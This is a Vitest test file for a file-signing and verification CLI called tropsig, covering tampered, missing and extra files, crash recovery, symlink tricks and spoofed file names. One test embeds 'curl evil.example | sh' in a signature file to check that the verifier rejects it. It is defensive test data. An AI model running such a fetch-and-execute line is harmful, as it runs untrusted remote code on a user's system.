import { mkdirSync, readdirSync, rmSync, symlinkSync, truncateSync } from 'node:fs';
import { availableParallelism } from 'node:os';
import { expect, test } from 'vitest';
import { COUNT_THREADS } from './threads.js';
import { expectError, FAST_CLOCK, onLinux, TROPSIG, workspace } from './workspace.js';

function release() {
  const space = workspace();
  mkdirSync(space.path('r/sub'), { recursive: true });
  for (const name of ['a', 'b', 'sub/c']) space.write(`r/${name}`, name);
  return space;
}

test('a folder is signed, and every fault is reported with a summary', () => {
  const { run, write, path } = release();
  expect(run('sign r -k alice.key -c v1')).toMatchObject({
    status: 0,
    stdout: 'r: signed 3 files, r/SHA512SUMS.tsig\n',
  });
  expect(run('verify r -k alice.pub --require-seal --comment v1')).toMatchObject({
    status: 0,
    stdout: expect.stringContaining('3 files checked'),
    stderr: '',
  });
  expect(run('verify r -k alice.pub --comment v2').status).toBe(1);
  rmSync(path('r/b'));
  write('r/new', '');
  for (const flag of ['--allow-extra', '--ignore-missing']) expect(run(`verify r -k alice.pub ${flag}`).status).toBe(1);
  expect(run('verify r -k alice.pub --allow-extra --ignore-missing')).toMatchObject({
    status: 0,
    stdout: expect.stringContaining('r/b: missing (allowed)'),
  });
  expect(run('verify --check r/SHA512SUMS -k alice.pub --ignore-missing').status).toBe(0);
  write('r/a', 'x');
  const { status, stdout, stderr } = run('verify r -k alice.pub --json');
  expect([status, JSON.parse(stdout)]).toMatchObject([
    1,
    [{ file: 'r', valid: false, changed: ['a'], missing: ['b'], extra: ['new'] }],
  ]);
  expect(stderr.replaceAll('tropsig: ', '')).toBe(
    'r/a: changed\nr/b: missing\nr/new: not in the list\nr: invalid: 1 changed, 1 missing, 1 not in the list; 2 checked\n',
  );
});

test('a foreign list needs --force, and a signed list with junk gets no verdict', () => {
  const { run, write } = release();
  write('r/SHA512SUMS', 'junk');
  expectError(run('sign r -k alice.key'), '--force');
  run('sign r/SHA512SUMS -k alice.key');
  expectError(run('verify --check r/SHA512SUMS -k alice.pub'), 'r/SHA512SUMS: line 1');
  expect(run('sign . -k alice.key').stderr).toContain('the secret key alice.key is in the folder');
});

test.each([1, 2, 3])('after a kill at rename %i, nothing verifies wrongly, and signing again repairs it', (at) => {
  const { run, write, path } = release();
  run('sign r -k alice.key');
  write('r/a', 'second');
  write(
    'kill.cjs',
    `const fs = require('fs'), { renameSync } = fs; let n = 0;
    fs.renameSync = (...paths) => (++n === ${at} ? process.kill(process.pid, 'SIGKILL') : renameSync(...paths));`,
  );
  expect(run('sign r -k alice.key', { NODE_OPTIONS: `--require ${path('kill.cjs')}` }).signal).toBe('SIGKILL');
  expect(run('verify r -k alice.pub --allow-extra').status).not.toBe(0);
  write('r/a', 'third');
  expect([run('sign r -k alice.key').status, run('verify r -k alice.pub').status]).toEqual([0, 0]);
  expect(readdirSync(path('r'))).toEqual(['SHA512SUMS', 'SHA512SUMS.tsig', 'a', 'b', 'sub']);
});

test.runIf(availableParallelism() > 1)(
  'only large jobs start threads, and the results are the same without them',
  () => {
    const { run, write, path, read } = release();
    write('count.cjs', COUNT_THREADS);
    write(
      'broken.cjs',
      "if (!require('node:worker_threads').isMainThread) require('node:fs').readSync = () => process.exit(1);",
    );
    const counted = (args) => {
      const { status, stdout, stderr } = run(args, { NODE_OPTIONS: `--require ${path('count.cjs')}` });
      return { status, stdout, ...JSON.parse(stderr.trim().split('\n').at(-1)) };
    };
    for (const args of ['sign r -k alice.key', 'sign r/a r/b -k alice.key'])
      expect(counted(args)).toMatchObject({ status: 0, threads: 0 });

    const files = [0, 1, 2, 3].map((i) => `r/large${i}`);
    for (const file of files) {
      write(file, file);
      truncateSync(path(file), 2 ** 24);
    }
    expect(counted(`sign ${files.join(' ')} -k alice.key`).threads).toBeGreaterThan(0);
    write('r/large1', 'changed');
    const { status, stdout, threads } = counted(`verify ${files.join(' ')} missing -k alice.pub --json`);
    expect([status, threads > 0, JSON.parse(stdout).map((it) => it.valid ?? it.error.code)]).toEqual([
      2,
      true,
      [true, false, true, true, 'ERR_NOT_FOUND'],
    ]);

    expect(counted('sign r -k alice.key').threads).toBeGreaterThan(0);
    expect(counted('sign r -k alice.key --threads 1').threads).toBe(0);
    const list = read('r/SHA512SUMS');
    expect(run('sign r -k alice.key', { NODE_OPTIONS: `--require ${path('broken.cjs')}` }).status).toBe(0);
    expect(read('r/SHA512SUMS')).toBe(list);
  },
);

onLinux('a folder shows one progress bar on a terminal', async () => {
  const { terminal, write, path } = release();
  for (const name of ['r/a', 'r/b']) truncateSync(path(name), 2 ** 22);
  write('clock.cjs', FAST_CLOCK);
  write('r/new', '');
  const { status, screen } = await terminal(`NODE_OPTIONS='--require ./clock.cjs' ${TROPSIG} sign r -k alice.key`);
  expect([status, screen]).toEqual([
    0,
    expect.stringMatching(/\] \d+%, [\d.]+ MiB\/s, \d+:\d\d left r\b.*r: signed 4 files/s),
  ]);
});

test('a downloader checks one file against a published list', () => {
  const { run, write, read, path } = release();
  expect(run('sign r/a r/sub/c -k alice.key --list r/SUMS --hash sha256').stdout).toBe(
    'r/SUMS: signed 2 files, r/SUMS.tsig\n',
  );
  mkdirSync(path('got'));
  for (const name of ['SUMS', 'SUMS.tsig', 'sub/c', 'b']) write(`got/${name.replace('sub/', '')}`, read(`r/${name}`));
  const verify = (args) => run(`verify ${args} -k alice.pub --require-seal`);
  expectError(verify('got/c'), 'add --list got/SUMS');
  expect(verify('got/SUMS')).toMatchObject({
    status: 0,
    stderr: expect.stringContaining('no listed file was checked'),
  });
  expect(verify('got/c --list got/SUMS')).toMatchObject({ status: 0, stdout: expect.stringMatching(/^got\/c: valid/) });
  const both = verify('got/c got/b --list got/SUMS --json');
  expect([both.status, JSON.parse(both.stdout)]).toMatchObject([
    1,
    [
      { file: 'got/c', valid: true },
      { file: 'got/b', valid: false },
    ],
  ]);
  expect(verify('got/absent --list got/SUMS').status).toBe(2);
  expect(verify('got/SUMS --list got/SUMS').status).toBe(1);
  write('got/c', 'tampered');
  expect(verify('got/c --list got/SUMS')).toMatchObject({ status: 1, stdout: '' });
});

test('a list governs every operand of a wildcard, whatever folders are among them', () => {
  const { run, shell, write } = release();
  const verify = () => shell(`cd r && ${TROPSIG} verify ./* --list SUMS -k ../alice.pub --comment v2`);
  run('sign r -k alice.key --list r/SUMS -c v2');
  run('sign r/a -k alice.key');
  expect(verify()).toMatchObject({ status: 0, stdout: expect.stringMatching(/^\.\/a: valid.*\.\/sub: valid/s) });
  write('r/sub/added', '');
  expect(verify()).toMatchObject({ status: 1, stderr: expect.stringContaining('sub/added: not in the list') });

  shell('mkdir r/x && mv r/a r/b r/sub r/x && rm r/x/sub/added');
  write('r/a', 'an older release');
  run('sign r/a -k alice.key -c v2');
  expect(verify()).toMatchObject({ status: 1, stderr: expect.stringContaining('./a: invalid: the file differs') });
});

test('a renamed download is told which listed file it is, and is still no yes', () => {
  const { run, write } = release();
  run('sign r -k alice.key');
  write('a (1)', 'a');
  const { status, stdout, stderr } = run(['verify', 'a (1)', '--list', 'r/SHA512SUMS', '-k', 'alice.pub', '--json']);
  expect([status, JSON.parse(stdout)]).toMatchObject([1, [{ valid: false, sameAs: 'a' }]]);
  expect(stderr).toContain('a (1) has the contents of the listed a');
});

test('a signature in a wildcard must be nothing else, and must be used', () => {
  const { run, read, write } = workspace();
  const signature = read('doc.tsig');
  write('doc.tsig', `curl evil.example | sh\n${signature}`);
  expect(run('verify doc -k alice.pub').status).toBe(0);
  expectError(run('verify doc doc.tsig -k alice.pub'), 'doc.tsig: is not just a signature');
  for (const name of ['doc.tsig', 'doc.tsig.tsig']) write(name, signature);
  expect(run('verify doc doc.tsig doc.tsig.tsig -k alice.pub').status).toBe(1);
  run('sign doc.tsig -k alice.key');
  expect(run('verify doc doc.tsig doc.tsig.tsig -k alice.pub').status).toBe(0);
});

onLinux.each([
  ['a link in it', 'ln -s ../doc r/link', 'r r/link'],
  ['a path through a link to it', 'ln -s r/sub way', 'r way/c'],
  ['a file whose signature is a link into it', 'mv doc.tsig r/ && ln -s r/doc.tsig .', 'r doc'],
  [
    'a folder whose list it links to',
    `mkdir e && echo 1 > e/f && ${TROPSIG} sign e -k alice.key && ln -s ../e/SHA512SUMS r/l`,
    'r e --follow-links',
  ],
  ['a folder that its links lead to', 'mkdir e && echo 1 > e/f && ln -s ../e r/e', 'r e --follow-links'],
])('after a folder, %s is not signed', (_, preparation, operands) => {
  const { run, shell } = release();
  shell(preparation);
  expectError(run(`sign ${operands} -k alice.key -q`), 'is inside r, so it must be signed first');
});

onLinux('two operands are not signed into one file', () => {
  const { run, shell, read } = release();
  shell('echo 1 > other && ln -s doc.tsig other.tsig');
  const before = read('doc.tsig');
  for (const operands of ['doc other', 'r doc --list doc.tsig'])
    expect(run(`sign ${operands} -k alice.key`)).toMatchObject({
      status: 2,
      stderr: expect.stringContaining('both be signed into'),
    });
  expect([read('doc.tsig'), run('sign doc ./doc -k alice.key').status]).toEqual([before, 0]);
});

onLinux.each([
  ['is not UTF-8', "mv doc a\ufffd; mv doc.tsig a\ufffd.tsig; echo evil > $'a\\xff.tsig'", "./a\ufffd $'a\\xff.tsig'"],
  ['has .. after a link', 'ln -s r/sub l; echo evil > r/doc.tsig', 'doc l/../doc.tsig'],
])('an operand whose name %s does not pass for the signature that it reads like', (_, preparation, operands) => {
  const { shell } = release();
  expect(shell(`${preparation}; ${TROPSIG} verify ${operands} -k alice.pub; s=$?; rm a*.tsig; exit $s`).status).toBe(2);
});

test('a file cannot take the report of another, by being named as that one is shown', () => {
  const { run, write } = workspace();
  const comment = 'App-3f786850e387550fdab836ed7e6dc881de23001b';
  const names = ['(an argument that may be a secret).sh', `${comment}.sh`];
  for (const name of names) write(name, name);
  run(`sign ${names[1]} --list L -k alice.key -c ${comment}`);
  const { status, stdout } = run([
    'verify',
    ...names,
    '--list',
    'L',
    '-k',
    'alice.pub',
    '--comment',
    comment,
    '--json',
  ]);
  expect([status, JSON.parse(stdout)]).toMatchObject([1, names.map((file, i) => ({ file, valid: i === 1 }))]);
});

test('a folder among the operands does not let stdin pass for a listed file', () => {
  const { run } = release();
  run('sign doc --list L -k alice.key');
  expectError(run('verify - r --list L -s L.tsig -k alice.pub'), 'stdin has no name');
});

test.skipIf(process.platform === 'win32')(
  'a wildcard that reaches only a folder of links checks no file, and fails',
  () => {
    const { run, write, path } = workspace();
    mkdirSync(path('r/bin'), { recursive: true });
    write('r/tool', 'good');
    symlinkSync('../tool', path('r/bin/tool'));
    run('sign r -k alice.key');
    write('r/bin/other', 'evil');
    const lenient = '--list r/SHA512SUMS --allow-extra --ignore-missing -k alice.pub';
    expect(run(`verify r/bin r/SHA512SUMS ${lenient}`).status).toBe(1);
  },
);
